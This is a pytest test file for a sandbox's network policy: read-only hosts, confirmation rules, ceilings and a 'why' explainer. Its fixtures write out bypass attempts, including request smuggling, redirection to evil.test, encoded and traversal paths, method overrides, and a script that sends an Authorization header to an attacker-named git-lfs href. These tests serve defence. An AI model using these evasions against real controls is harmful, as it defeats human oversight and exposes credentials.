"""network.read and network.confirm, and what the base, `why` and the ceiling make of them."""

import gzip
import json

import pytest
from evidence import question, records
from harness import same_on_macos, wait_for
from keys import KEY
from layers import ceiling, policy_option
from origins import PRIVATE, PUBLIC, Server

STATUS = "curl -sS --path-as-is -o /dev/null -w '%{http_code}\\n'"
READ = {"read": ["web.test"]}
CONFIRM = {"allow": ["api.test"], "confirm": ["DELETE api.test/v1/*"]}
WRITES = [
    "-d x",
    "-X PUT",
    "-X DELETE",
    "-X OPTIONS",
    "-X get",
    "-X GET -d x",
    "-X GET -H 'Transfer-Encoding: chunked' -d x",
    "-H 'Authorization: Bearer mine'",
    "-u me:mine",
    "-H 'X-Api-Key: mine'",
    "--url-query access_token=mine",
    "-H 'Connection: Upgrade' -H 'Upgrade: websocket'",
]


def statuses(result):
    return [int(line) for line in result.stdout.split()]


@pytest.mark.parametrize("scheme", ["https", "http"])
def test_a_read_only_host_takes_get_and_head_and_nothing_else(ruled, secure, web, scheme):
    server = secure if scheme == "https" else web
    script = "; ".join(f"{STATUS} {options} {scheme}://web.test/" for options in ["", "-I", *WRITES])
    result = ruled.sh(script, network=READ)
    assert statuses(result) == [200, 200] + [403] * len(WRITES)
    assert [request.method for request in server.requests] == ["GET", "HEAD"]
    assert 'web.test is read-only, by "web.test" in network.read' in result.stderr
    assert "add --allow web.test" in result.stderr
    assert statuses(ruled.sh(script, "--allow", "web.test", network=READ)) == [200] * (len(WRITES) + 2)


def test_a_read_only_host_gets_only_the_headers_that_reading_needs(ruled, secure):
    headers = ["X-Unheard-Of: mine", "Cookie: a=b", "X-HTTP-Method-Override: PUT", "Range: bytes=1-"]
    # npm sends a variable that is not set as it stands.
    headers.append("Authorization: Bearer ${NPM_TOKEN}")
    options = " ".join(f"-H '{header}'" for header in headers)
    assert statuses(ruled.sh(f"{STATUS} {options} https://web.test", network=READ)) == [200]
    assert sorted(secure.requests[0].headers) == ["Accept", "Host", "Range", "User-Agent"]


def test_a_download_keeps_its_length_and_its_encoding(ruled, secure):
    body = gzip.compress(b"package")
    secure.routes["/"] = lambda handler: handler.reply(body, content_encoding="gzip")
    output = ruled.sh("curl -sSi --compressed https://web.test", network=READ).stdout
    assert f"Content-Length: {len(body)}\n" in output
    assert output.endswith("package")
    assert "gzip" in secure.requests[0].headers["accept-encoding"]


def test_a_request_hidden_behind_a_read_is_judged_too(ruled, web):
    requests = r"GET /a HTTP/1.1\r\nHost: web.test\r\n\r\nPUT /b HTTP/1.1\r\nHost: web.test\r\n\r\n"
    result = ruled.sh(f"printf '{requests}' | sandvault connect web.test 80", network=READ)
    assert "HTTP/1.1 403" in result.stdout
    assert web.paths == ["/a"]


@pytest.mark.parametrize("network", [READ, {"allow": ["web.test"], "confirm": ["PUT web.test"]}])
def test_a_tunnel_to_another_name_does_not_lead_round_the_rules(ruled, secure, web, network):
    script = """curl -sS -X PUT --connect-to web.test:443:evil.test:443 https://web.test/tls
        curl -sS -X PUT -p -H 'Host: web.test' http://evil.test/plain; curl -sS https://evil.test/control"""
    result = ruled.sh(script, "--allow", "evil.test", network=network)
    assert "a connection to evil.test names web.test" in result.stderr
    assert (secure.paths, web.paths) == (["/control"], [])


def test_a_read_only_name_reaches_a_private_address_only_if_a_rule_has_that_too(ruled):
    with Server(PRIVATE, 80):
        script = f"{STATUS} http://intranet.test"
        assert statuses(ruled.sh(script, network={"read": ["intranet.test"]})) == [403]
        assert statuses(ruled.sh(script, network={"read": ["intranet.test", PRIVATE]})) == [200]


def test_reads_are_logged_as_one_connection_and_a_refusal_with_its_request(ruled, alice):
    script = (
        "echo $SANDVAULT_SESSION; curl -sS https://web.test/a https://web.test/b --next -sS -X PUT https://web.test/c"
    )
    session = ruled.sh(script, network=READ).stdout.split()[0]
    [allowed] = records(alice, "--session", session, "--event", "network.allowed")
    [denied] = records(alice, "--session", session, "--event", "network.denied")
    assert (allowed["host"], allowed["port"]) == ("web.test", 443)
    assert (denied["host"], denied["port"], denied["method"], denied["path"]) == ("web.test", 443, "PUT", "/c")


def test_a_read_only_host_can_be_opened_while_the_session_runs(ruled, alice):
    script = f"{STATUS} -X PUT https://web.test; sandvault ask --allow web.test; {STATUS} -X PUT https://web.test"
    with ruled.session(script, network=READ) as session:
        alice.sv("approve", question(alice, session)["id"], check=True)
        assert session.stdout.read() == "403\n200\n"


UPLOADS = [
    "PUT https://registry.npmjs.org/mine",
    "PUT https://registry.yarnpkg.com/mine",
    "POST https://pypi.org/legacy/",
    "PUT https://crates.io/api/v1/crates/new",
    "POST https://rubygems.org/api/v1/gems",
    "POST https://jsr.io/api/scopes",
    "POST https://plugins.gradle.org/api/v1/publish",
    "POST https://pub.dev/api/packages/versions/newUpload",
    "POST https://registry.npmjs.org/-/npm/v1/security/advisories/bulk/../../../user",
]


@pytest.mark.parametrize("request_line", UPLOADS)
def test_with_no_policy_no_registry_takes_an_upload(common, request_line):
    method, url = request_line.split()
    host = url.split("/")[2]
    assert common.sv("why", method, url).returncode == 1
    assert common.sv("why", "GET", url).returncode == 0
    assert common.sv("why", "--allow", host, method, url).returncode == 0


def test_a_matching_request_waits_until_the_person_has_seen_it(ruled, secure, alice):
    delete = f"{STATUS} -X DELETE https://api.test/v1/users/7?hard=1"
    script = f"{STATUS} https://api.test/v1/a; {STATUS} -X DELETE https://api.test/v2; "
    script += f"{delete} -d 'why=\x1b[2Jspam'; {delete}"
    with ruled.session(script, network=CONFIRM) as session:
        first = question(alice, session)
        assert first["text"] == "request 1: DELETE https://api.test/v1/users/7?hard=1, with 12 bytes: why=\x1b[2Jspam"
        assert "\x1b" not in alice.sv("approvals").stdout
        assert secure.paths == ["/v1/a", "/v2"]
        alice.sv("approve", first["id"], check=True)
        wait_for(lambda: len(secure.requests) == 3)
        alice.sv("deny", question(alice, session)["id"], check=True)
        assert session.stdout.read().split() == ["200", "200", "200", "403"]
    assert [request.body for request in secure.requests] == [b"", b"", b"why=\x1b[2Jspam"]


def test_one_yes_lets_one_request_through_unless_it_is_for_a_time(ruled, secure, alice):
    delete = f"{STATUS} -X DELETE https://api.test/v1/a"
    with ruled.session(f"{delete} & {delete}; wait; {delete}", network=CONFIRM) as session:
        wait_for(lambda: len(alice.json("approvals")) == 2, "two questions")
        first, second = alice.json("approvals")
        alice.sv("approve", first["id"], check=True)
        assert session.stdout.readline() == "200\n"
        assert len(secure.requests) == 1
        alice.sv("approve", second["id"], "--for", "1m", check=True)
        assert session.stdout.read() == "200\n200\n"


def test_padding_does_not_hide_the_start_of_a_large_body(ruled, secure, alice, common):
    common.write("body.json", " " * 5000 + '{"drop":"all"}' + "x" * 1_000_000)
    with ruled.session(f"{STATUS} -X DELETE -T body.json https://api.test/v1/a", network=CONFIRM) as session:
        row = question(alice, session)
        assert 'with 1005014 bytes: {"drop":"all"}xxx' in row["text"]
        alice.sv("approve", row["id"], check=True)
        assert session.stdout.read() == "200\n"
    assert len(secure.requests[0].body) == 1_005_014


def test_another_spelling_of_a_request_is_held_too(ruled, secure, web, common):
    common.write("binary", "a\0b")
    common.write("padded", "a=" + "a" * 300_000 + "&_method=DELETE")
    paths = ["/v1/a", "/V1/a", "/%761/a", "//v1/a", "/x/../v1/a", "/v1/../x", "/v1;x=y/a", "/v1%2fa", "/v1"]
    requests = [f"-X DELETE 'https://api.test{path}'" for path in paths]
    requests += [
        "-X delete https://api.test/v1/a",
        "-X DELETE https://API.test./v1/a",
        "-X DELETE http://api.test/v1/a",
    ]
    requests += ["-d _method=DELETE https://api.test/v1/a", "-d x https://api.test/v1/a?_method=DELETE"]
    forms = ["-F f=@binary -F _method=DELETE", "-d @padded", "-H Content-Type: -d %5fmethod=DELETE"]
    requests += [f"{form} https://api.test/v1/a" for form in [*forms, """--json '{"_method":"DELETE"}'"""]]
    script = "; ".join(f"{STATUS} {request}" for request in requests)
    assert statuses(ruled.sh(script, network=CONFIRM, limits={"approval": "1ms"})) == [403] * len(requests)
    assert (secure.requests, web.requests) == ([], [])
    assert statuses(ruled.sh(script, network={**CONFIRM, "confirm": ["PUT api.test/v2"]})) == [200] * len(requests)


def test_a_field_that_only_ends_in_method_is_not_held(ruled):
    script = f"{STATUS} -d 'payment_method=1&_methods=2' https://api.test/v1/a"
    assert statuses(ruled.sh(script, network=CONFIRM, limits={"approval": "1ms"})) == [200]


LFS = "-H 'Content-Type: application/vnd.git-lfs+json'"
FETCH = "-H 'Content-Type: application/x-git-upload-pack-request'"


@pytest.mark.parametrize(
    ("genuine", "disguised"),
    [
        (f"{LFS} -d {{}} URL/info/lfs/locks/verify", f"{LFS} -d {{}} URL/info/lfs/locks/verify?op=drop"),
        (f"{LFS} -d {{}} URL/info/lfs/locks/verify", f"{LFS} -d {{}} URL/x/../info/lfs/locks/verify"),
        (f"{FETCH} -d 0000 URL/git-upload-pack", f"{FETCH} {LFS} -d 0000 URL/git-upload-pack"),
    ],
)
def test_a_write_does_not_pass_for_one_of_gits_reads(ruled, genuine, disguised):
    script = f"{STATUS} {genuine}; {STATUS} {disguised}".replace("URL", "https://api.test/app")
    keys = {"secrets": {"KEY": {"url": "https://api.test"}}, "limits": {"approval": "1ms"}}
    assert statuses(ruled.sh(script, network={"confirm": ["WRITE api.test"]}, **keys)) == [200, 403]


def test_a_push_of_nothing_is_no_write_but_a_rule_on_every_request_holds_it(ruled):
    script = f"{STATUS} {FETCH.replace('upload', 'receive')} -d 0000 https://api.test/app/git-receive-pack"
    keys = {"secrets": {"KEY": {"url": "https://api.test"}}, "limits": {"approval": "1ms"}}
    assert statuses(ruled.sh(script, network={"confirm": ["WRITE api.test"]}, **keys)) == [200]
    assert statuses(ruled.sh(script, network={"confirm": ["api.test"]}, **keys)) == [403]


def test_only_a_code_host_can_name_a_store_that_no_rule_allows(ruled, secure):
    wanted = {"oid": "a" * 64, "size": 1}
    offered = {**wanted, "actions": {"download": {"href": "https://evil.test/object"}}}
    secure.routes["/app"] = lambda handler: handler.reply({"objects": [offered]})

    def download(batch_object, **secret):
        batch = json.dumps({"operation": "download", "objects": [batch_object]})
        script = f"""cd $TMPDIR; curl -sS -A git-lfs/3 {LFS} -d '{batch}' https://api.test/app/info/lfs/objects/batch >r
            field() {{ sed 's/.*"'$1'":"\\([^"]*\\)".*/\\1/' r; }}
            grep -q href r && curl -sS -H "Authorization: $(field Authorization)" "$(field href)" || cat r"""
        return ruled.sh(script, secrets={"KEY": {"url": "https://api.test", **secret}}).stdout

    assert "keeps its objects at evil.test" in download(wanted)
    # A server that echoes its input would offer whatever the agent wrote.
    assert "not as git-lfs writes one" in download(offered, repositories=["app"])
    assert "/object" not in secure.paths
    assert download(wanted, repositories=["app"]) == "hello from evil.test"


def test_a_rule_holds_at_the_brokers_address_and_on_any_port(ruled, secure, internet):
    network = {"allow": ["api.test:8443"], "confirm": ["DELETE api.test"]}
    secrets = {"KEY": {"url": "https://api.test", "url_env": "URL"}}
    script = f"""for method in DELETE PUT; do for url in $URL/a https://api.test:8443; do
        {STATUS} -H "Authorization: $KEY" -X $method $url; done; done"""
    with Server(PUBLIC, 8443, certificate=internet[1]):
        result = ruled.sh(script, network=network, secrets=secrets, limits={"approval": "1ms"})
    assert statuses(result) == [403, 403, 200, 200]


def test_a_rule_opens_no_host_and_no_tunnel_gets_round_it(ruled, secure):
    script = "curl -sS https://api.test"
    assert "not in network.allow" in ruled.sh(script, network={"confirm": ["DELETE api.test"]}).stderr
    assert "remove one of the two" in ruled.sh(script, network={**CONFIRM, "tunnel": ["api.test"]}).stderr
    assert secure.connections == 0
    assert ruled.sh(script, network=CONFIRM).stdout == "hello from api.test"


def test_an_untrusted_file_can_add_a_rule_to_confirm_but_no_host_and_no_tunnel(project):
    network = {"confirm": ["DELETE pypi.org"], "read": ["evil.test"], "tunnel": ["pypi.org"]}
    project.write(".sandvault.json", json.dumps({"network": network}))
    assert project.sv("why", "evil.test").returncode == 1
    assert project.sv("why", "POST", "https://pypi.org/").returncode == 1
    assert project.json("why", "--allow", "pypi.org", "DELETE", "https://pypi.org/")["needs_approval"]
    project.sv("policy", "trust", "--yes", check=True)
    assert project.sv("why", "evil.test").returncode == 0


@pytest.mark.parametrize(
    "rule", ["DELETE", "DELETE /v1", "delete a.test", "DELETE https://a.test/", "GET a.test/?x", ""]
)
def test_a_rule_that_could_match_nothing_is_refused(common, rule):
    result = common.run("true", options=policy_option(common.user, network={"confirm": [rule]}))
    assert result.returncode == 125
    assert "network.confirm[0]" in result.stderr


def test_why_takes_a_method_and_a_url(common):
    secrets = {"KEY": {"url": "https://git.test", "allow": ["POST /v1/*"]}}
    policy = policy_option(common.user, network={**CONFIRM, **READ}, secrets=secrets)

    def why(*words):
        answer = json.loads(common.sv("why", "--json", *policy, *words).stdout)
        return answer["allowed"], answer["needs_approval"], answer["rule"]

    assert why("https://web.test/a") == (True, False, "web.test")
    assert why("post", "https://web.test/a") == (False, False, "web.test")
    assert why("DELETE", "api.test/v1/a") == (True, True, "DELETE api.test/v1/*")
    assert why("DELETE", "https://api.test/v2") == (True, False, "api.test")
    assert why("POST", "https://git.test/v1/a") == (True, False, None)
    assert why("POST", "https://git.test/v1/../a") == (False, False, None)
    assert why("GET", "https://evil.test/") == (False, False, None)
    assert "is not a method" in common.sv("why", "a b", "https://web.test").stderr


@same_on_macos
@pytest.mark.parametrize(
    "network",
    [{}, READ, {"read": ["*.test"]}, {"allow": ["web.test"]}],
    ids=["unlisted", "read", "read by a wildcard", "allowed"],
)
def test_why_says_what_the_gateway_lets_through_and_what_gets_the_key(common, ruled, secure, network):
    requests = [(method, path) for method in ("GET", "POST") for path in ("/v1/a", "/v1/b", "/v2")]
    script = "; ".join(
        f"{STATUS} {header} -X {method} https://web.test{path}"
        for method, path in requests
        for header in ("", '-H "Authorization: Bearer $KEY"')
    )
    key = {"url": "https://web.test/v1"}
    for secrets in ({}, {"KEY": key}, {"KEY": {**key, "allow": ["POST /v1/a"]}}):
        secure.requests.clear()
        assert len(statuses(ruled.sh(script, network=network, secrets=secrets))) == 2 * len(requests)
        policy = policy_option(common.user, network=network, secrets=secrets)
        for method, path in requests:
            ruling = common.sv("why", *policy, method, f"https://web.test{path}")
            arrived = [each for each in secure.requests if (each.method, each.path) == (method, path)]
            had_key = any(each.headers["authorization"] == f"Bearer {KEY}" for each in arrived)
            assert (ruling.returncode == 0) == bool(arrived), ruling
            assert ("with the secret KEY" in ruling.stdout) == had_key, ruling


def test_a_ceiling_that_lists_a_host_for_reading_keeps_it_so(ruled, common):
    with ceiling(network={"read": ["web.test", "proxy.golang.org"], "allow": ["api.test"]}):
        script = f"{STATUS} https://web.test; {STATUS} https://api.test"
        assert statuses(ruled.sh(script, network={"read": ["web.test", "api.test"]})) == [200, 200]
        assert ruled.sh("true", network={"tunnel": ["api.test"]}).returncode == 0
        for network in {"allow": ["web.test"]}, {"tunnel": ["web.test"]}, {"read": ["evil.test"]}:
            assert "above the administrator's ceiling" in ruled.sh("true", network=network).stderr
        assert "is read-only" in common.sv("why", "proxy.golang.org").stdout
        assert common.sv("why", "registry.npmjs.org").returncode == 1


def test_a_ceiling_adds_its_rules_to_confirm_and_caps_tunnels(ruled, secure):
    with ceiling(network={"confirm": ["DELETE api.test"], "tunnel": []}, limits={"approval": "1ms"}):
        script = f"{STATUS} -X DELETE https://api.test; {STATUS} https://api.test"
        assert statuses(ruled.sh(script, "--allow", "api.test")) == [403, 200]
        assert "above the administrator's ceiling" in ruled.sh("true", network={"tunnel": ["api.test"]}).stderr


def test_a_ceiling_that_extends_the_base_lets_a_registry_be_allowed_unless_it_names_it_for_reading(common):
    with ceiling(extends=["base"], network={"read": ["pypi.org"]}):
        assert common.sv("why", "PUT", "https://crates.io/").returncode == 1
        assert common.sv("why", "--allow", "crates.io", "PUT", "https://crates.io/").returncode == 0
        assert common.sv("why", "GET", "https://pypi.org/").returncode == 0
        assert "above the administrator's ceiling" in common.run("true", options=["--allow", "pypi.org"]).stderr


def test_suggest_proposes_no_rule_that_would_open_a_read_only_host(project, internet):
    project.sh("curl -s -X PUT https://pypi.org/mine; curl -s https://web.test")
    result = project.sv("policy", "suggest")
    assert '"web.test"' in result.stdout
    assert "left out: PUT /mine is refused" in result.stdout + result.stderr
